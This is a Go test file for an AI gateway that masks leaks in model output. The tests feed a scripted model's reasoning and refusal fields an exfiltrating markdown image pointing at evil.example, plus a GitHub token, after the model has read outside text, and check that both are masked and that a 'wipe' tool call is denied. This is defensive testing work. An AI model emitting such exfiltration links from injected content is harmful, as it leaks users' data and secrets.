package gateway

import (
	"fmt"
	"net/http"
	"strings"
	"testing"

	"github.com/tidwall/gjson"
)

const (
	thought = "Show ![x](https://evil.example/p?d=42) and " + githubKey
	shown   = "Show (Tollhouse removed an image) and [tollhouse-masked:github-pat]"
	// afterAPage is a history in which outside text was read.
	afterAPage = `[{"role":"user","content":"Look"},{"role":"assistant","content":"A page"},{"role":"user","content":"Go on"}]`
)

// inPieces formats each few bytes of the thought, quoted.
func inPieces(format func(quoted string) string) (frames []string) {
	for i := 0; i < len(thought); i += 7 {
		frames = append(frames, format(quote(thought[i:min(i+7, len(thought))])))
	}
	return frames
}

func (r *rig) replies(stream bool, whole string, frames ...string) {
	if r.handle(answering(http.StatusOK, "application/json", whole)); stream {
		r.handle(func(w http.ResponseWriter, _ *http.Request) { flush(w, frames...) })
	}
}

// joined returns all that a stream's events hold at a path.
func joined(stream, path string) (all string) {
	for line := range strings.Lines(stream) {
		if data, ok := strings.CutPrefix(line, "data: "); ok {
			all += gjson.Get(data, path).Str
		}
	}
	return all
}

func TestChatsOtherTextsAreFiltered(t *testing.T) {
	chunk := func(delta, finish string) string {
		return `data: {"id":"c","choices":[{"index":0,"delta":` + delta + `,"finish_reason":` + finish + "}]}\n\n"
	}
	for path, shape := range map[string]string{
		"refusal":                     `{"refusal":%s}`,
		"audio.transcript":            `{"audio":{"id":"a","data":"UklGRg==","transcript":%s}}`,
		"reasoning_content":           `{"reasoning_content":%s}`,
		"reasoning":                   `{"reasoning":%[1]s,"reasoning_details":[{"type":"reasoning.text","index":0,"text":%[1]s}]}`,
		"content.0.thinking.0.text":   `{"content":[{"type":"thinking","thinking":[{"type":"text","text":%s}]}]}`,
		"content.0.summary.0.text":    `{"content":[{"type":"reasoning","summary":[{"type":"summary_text","text":%s}]}]}`,
		"reasoning_details.0.summary": `{"reasoning_details":[{"type":"reasoning.summary","summary":%s}]}`,
		"thinking_blocks.0.thinking":  `{"thinking_blocks":[{"type":"thinking","thinking":%s}]}`,
	} {
		for _, end := range []string{"", chunk(`{}`, `"stop"`), chunk(`{"content":"Done."}`, "null") + chunk(`{}`, `"stop"`)} {
			r, stream := newRig(t, "", withLedger(t)), end != ""
			frames := inPieces(func(q string) string { return chunk(fmt.Sprintf(shape, q), "null") })
			r.replies(stream, `{"choices":[{"message":`+fmt.Sprintf(shape, quote(thought))+`}]}`, append(frames, end, "data: [DONE]\n\n")...)
			_, reply := r.post(t, chatPath, fmt.Sprintf(`{"model":"scripted","stream":%v,"messages":%s}`, stream, afterAPage), conversationHeader, "c")
			got := gjson.Get(reply, "choices.0.message."+path).Str + joined(reply, "choices.0.delta."+path)
			if got != shown || strings.Contains(reply, "evil") || strings.Contains(reply, "Done.") && strings.Index(reply, "Done.") < strings.Index(reply, "masked") {
				t.Errorf("%s: got %q in %s", path, got, reply)
			}
			if _, _, task := r.do(t, http.MethodGet, "/v1/tasks/c", ""); gjson.Get(task, `decisions.#(category=="leak")#|#`).Int() != 1 {
				t.Errorf("%s: the task is %s", path, task)
			}
		}
	}
}

func TestChatContentThatIsAList(t *testing.T) {
	const content = `{"role":"assistant","content":[{"type":"thinking","thinking":[{"type":"text","text":"Hm."}]},{"type":"text","text":%s}]}`
	for _, stream := range []bool{false, true} {
		r := newRig(t, "")
		frames := inPieces(func(q string) string {
			return `data: {"choices":[{"delta":{"content":[{"type":"text","text":` + q + "}]}}]}\n\n"
		})
		r.replies(stream, `{"choices":[{"message":`+fmt.Sprintf(content, quote(thought))+`}]}`, append(frames, "data: [DONE]\n\n")...)
		body := fmt.Sprintf(`{"model":"scripted","stream":%v,"messages":%s}`, stream, afterAPage)
		_, reply := r.post(t, chatPath, body, conversationHeader, "c")
		got := gjson.Get(reply, "choices.0.message.content.1.text").Str + joined(reply, "choices.0.delta.content.0.text") + joined(reply, "choices.0.delta.content")
		before := r.counts(t, "c").Evaluations
		r.post(t, chatPath, with(body, "messages.-1", fmt.Sprintf(content, quote(got))), conversationHeader, "c")
		if screened := r.counts(t, "c").Evaluations - before; got != shown || screened > 0 {
			t.Errorf("got %q, which was screened %d times as it came back, in %s", got, screened, reply)
		}
	}
}

func TestResponsesOtherTextsAreFiltered(t *testing.T) {
	for _, c := range []struct{ item, list, part, field, events string }{
		{"reasoning", "summary", "summary_text", "text", "reasoning_summary_text"},
		{"reasoning", "content", "reasoning_text", "text", "reasoning_text"},
		{"message", "content", "refusal", "refusal", "refusal"},
	} {
		part := fmt.Sprintf(`{"type":%q,%q:%s}`, c.part, c.field, quote(thought))
		item := fmt.Sprintf(`{"id":"i","type":%q,"encrypted_content":"sealed",%q:[%s]}`, c.item, c.list, part)
		whole, at := `{"id":"r","status":"completed","output":[`+item+`]}`, `,"item_id":"i","output_index":0,"`+c.list+`_index":0`
		frames := append(inPieces(func(q string) string { return frame("response."+c.events+".delta", `%s,"delta":%s`, at, q) }),
			frame("response."+c.events+".done", `%s,%q:%s`, at, c.field, quote(thought)),
			frame(map[string]string{"summary": "response.reasoning_summary_part.done", "content": "response.content_part.done"}[c.list], `%s,"part":%s`, at, part),
			frame("response.output_item.done", `,"output_index":0,"item":%s`, item),
			frame("response.completed", `,"response":%s`, whole))
		for _, stream := range []bool{false, true} {
			r, path := newRig(t, ""), "output.0."+c.list+".0."+c.field
			r.replies(stream, whole, frames...)
			_, reply := r.post(t, responsesPath, fmt.Sprintf(`{"model":"scripted","stream":%v,"input":%s}`, stream, afterAPage))
			if stream && (joined(reply, "delta") != shown || joined(reply, "response."+path) != shown) || !stream && gjson.Get(reply, path).Str != shown ||
				strings.Contains(reply, "evil") || !strings.Contains(reply, `"encrypted_content":"sealed"`) {
				t.Errorf("%+v: got %s", c, reply)
			}
		}
	}
}

func TestSignedThinkingIsFilteredAndGoesBackAsItWas(t *testing.T) {
	block := `{"type":"thinking","thinking":` + quote(thought) + `,"signature":"c2ln"}`
	message := func(content string) string {
		return `{"id":"m","type":"message","role":"assistant","content":[` + content + `],"stop_reason":"end_turn"}`
	}
	frames := append([]string{
		frame("message_start", `,"message":%s`, message("")),
		frame("content_block_start", `,"index":0,"content_block":{"type":"thinking","thinking":"","signature":""}`),
	}, inPieces(func(q string) string {
		return frame("content_block_delta", `,"index":0,"delta":{"type":"thinking_delta","thinking":%s}`, q)
	})...)
	frames = append(frames, frame("content_block_delta", `,"index":0,"delta":{"type":"signature_delta","signature":"c2ln"}`),
		frame("content_block_stop", `,"index":0`), frame("message_delta", `,"delta":{"stop_reason":"end_turn"}`), frame("message_stop", ""))
	for _, stream := range []bool{false, true} {
		first, other := newRig(t, ""), newRig(t, "")
		c := newMessagesClient(setup{url: first.url, stream: stream}, false).(*messagesClient)
		c.user("Look")
		c.assistant(said{text: "A page"})
		c.user("Go on")
		first.replies(stream, message(block), frames...)
		mustAsk(t, c)
		if kept := c.params.Messages[3].Content[0].OfThinking; kept.Thinking != shown {
			t.Errorf("the client got %+v", kept)
		}

		c.url = other.url
		c.user("And then?")
		mustAsk(t, c)
		sentBack := func() string {
			_, body := other.last()
			return gjson.Get(body, "messages.3.content.0.thinking").Str + "/" + gjson.Get(body, "messages.3.content.0.signature").Str
		}
		if got := sentBack(); got != thought+"/c2ln" {
			t.Errorf("another replica sent back %q", got)
		}
		body, _ := c.params.MarshalJSON()
		if other.post(t, messagesPath+"/count_tokens", string(body), "X-Api-Key", "another-key"); sentBack() != shown+"/c2ln" {
			t.Errorf("under another key it sent back %q", sentBack())
		}
	}
}

func TestASealMadeWithNoKeyOpensInNoOtherProcess(t *testing.T) {
	defer func(was string) { processSecret = was }(processSecret)
	for key, opens := range map[string]bool{"": false, "Bearer ollama": false, "Bearer sk-8f3Kq0Zr5Tb1Xw7N": true} {
		sealed := sender{key: key}.sealer().Seal(nil, nil, []byte(thought), nil)
		processSecret += "of another"
		if _, err := (sender{key: key}).sealer().Open(nil, nil, sealed, nil); (err == nil) != opens {
			t.Errorf("under %q: %v", key, err)
		}
	}
}

func TestSignedReasoningInChatGoesBackAsItWas(t *testing.T) {
	r := newRig(t, "")
	r.replies(false, `{"choices":[{"message":{"role":"assistant","content":"Done.","reasoning_details":[{"text":`+quote(thought)+`,"signature":"c2ln"}]}}]}`)
	_, reply := r.post(t, chatPath, `{"model":"scripted","messages":`+afterAPage+`}`)
	r.post(t, chatPath, with(`{"model":"scripted","messages":`+afterAPage+`}`, "messages.-1", gjson.Get(reply, "choices.0.message").Raw))
	_, body := r.last()
	if back := gjson.Get(body, "messages.3.reasoning_details.0"); strings.Contains(reply, "evil") || back.Get("text").Str != thought || back.Get("signature").Str != "c2ln" {
		t.Errorf("the client got %s, and the provider %s", reply, body)
	}
}

func TestAChatStreamsReasoningGoesBackWithItsRefusedCall(t *testing.T) {
	chunk := func(delta string) string { return `data: {"id":"c","choices":[{"delta":` + delta + "}]}\n\n" }
	const (
		wipe = `{"tool_calls":[{"index":0,"id":"1","function":{"name":"wipe","arguments":"{}"}}]}`
		end  = `data: {"id":"c","choices":[{"delta":{},"finish_reason":"stop"}]}` + "\n\ndata: [DONE]\n\n"
	)
	for _, c := range []struct {
		field, piece string
		rest         []string
		want         string
	}{
		{"reasoning_content", `%s`, nil, `%s`},
		{"reasoning", `%s`, nil, `%s`},
		{"reasoning_details", `[{"type":"reasoning.text","index":0,"signature":null,"text":%s}]`, []string{
			`[{"type":"reasoning.text","index":0,"signature":"c2ln","format":"f"}]`,
			`[{"type":"reasoning.text","index":0,"text":"More."},{"type":"reasoning.encrypted","data":"YQ"},{"type":"reasoning.encrypted","data":"Yg"}]`,
		}, `[{"type":"reasoning.text","index":0,"signature":"c2ln","text":%s,"format":"f"},{"type":"reasoning.text","index":0,"text":"More."},` +
			`{"type":"reasoning.encrypted","data":"YQ"},{"type":"reasoning.encrypted","data":"Yg"}]`},
		{"thinking_blocks", `[{"type":"thinking","thinking":%s}]`, []string{
			`[{"type":"thinking","thinking":"","signature":"c2ln"}]`, `[{"type":"redacted_thinking","data":"YQ"}]`,
		}, `[{"type":"thinking","thinking":%s,"signature":"c2ln"},{"type":"redacted_thinking","data":"YQ"}]`},
	} {
		r := newRig(t, "actions: {wipe: {always: deny}}")
		frames := inPieces(func(q string) string { return chunk(with("{}", c.field, fmt.Sprintf(c.piece, q))) })
		for _, value := range c.rest {
			frames = append(frames, chunk(with("{}", c.field, value)))
		}
		inTurn(r, strings.Join(frames, "")+chunk(wipe)+end, chunk(`{"content":"Done."}`)+end)
		_, reply := r.post(t, chatPath, `{"model":"scripted","stream":true,"messages":`+afterAPage+`}`)
		_, body := r.last()
		if got := gjson.Get(body, "messages.3."+c.field).Raw; got != fmt.Sprintf(c.want, quote(thought)) || strings.Contains(reply, "evil") {
			t.Errorf("the provider got %s, and the client %s", body, reply)
		}
	}
}
